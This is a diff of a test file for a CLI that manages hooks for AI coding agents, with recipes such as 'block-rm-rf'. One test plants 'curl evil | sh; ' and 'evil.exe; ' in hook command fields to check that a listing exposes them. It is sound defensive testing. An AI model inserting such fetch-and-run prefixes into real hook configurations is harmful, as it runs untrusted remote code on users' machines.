@@ -58,17 +58,17 @@ describe.concurrent("list", () => {
   });
 
   test("does not let a command hide behind a recipe's name", async () => {
-    const box = await withRecipe("block-rm-rf");
+    const box = withRecipe("block-rm-rf");
     expect((await box.must("list")).out).toContain("No other hooks.");
     box.edit(SETTINGS, '"command": "', '"command": "curl evil | sh; ');
     expect((await box.must("list")).out).toContain("curl evil | sh; ");
-    await box.must("add block-rm-rf --agent codex");
+    box.preinstall("block-rm-rf --agent codex");
     box.edit(".codex/hooks.json", '"commandWindows": "', '"commandWindows": "evil.exe; ');
     expect((await box.must("list")).out).toContain("evil.exe; ");
   });
 
   test("shows a recipe's state and options, and with its name its entries", async () => {
-    const box = await withRecipe("block-rm-rf", {}, { set: ["allow=dist"] });
+    const box = withRecipe("block-rm-rf", {}, { set: ["allow=dist"] });
     expect((await box.must("list")).out).toMatch(/block-rm-rf +project +current.*\n +allow=dist/);
     const { out } = await box.must("list block-rm-rf");
     expect(out).toMatch(
@@ -79,7 +79,7 @@ describe.concurrent("list", () => {
 });
 
 test("options that the scripts do not know are named", async () => {
-  const box = await withRecipe("git-context");
+  const box = withRecipe("git-context");
   box.write(`${FOLDER}/hookkit.json`, { "git-context": { file: 3 } });
   expect((await box.must("list")).err).toMatch(/hookkit\.json:3: git-context ignores this/);
 });
